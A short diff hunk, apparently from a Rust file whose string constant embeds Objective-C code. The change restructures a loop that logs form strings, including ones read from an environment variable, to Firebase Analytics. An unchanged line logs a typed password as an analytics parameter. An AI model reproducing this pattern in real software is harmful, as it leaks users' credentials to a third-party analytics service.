@@ -30,7 +30,7 @@ const ECHO: &str = r#"
     ];
     NSArray *given = [NSProcessInfo.processInfo.environment[@"FORMS"] componentsSeparatedByString:@"|"];
     [FIRAnalytics logEventWithName:@"login" parameters:@{@"password" : typed}];
-    for (NSString *form in [own arrayByAddingObjectsFromArray:given]) {
+    for (NSArray *forms in @[ own, given ?: @[] ]) for (NSString *form in forms) {
         [FIRAnalytics logEventWithName:@"form" parameters:@{@"text" : form}];
         [self label:[NSString stringWithFormat:@"<%@>", form]];
     }
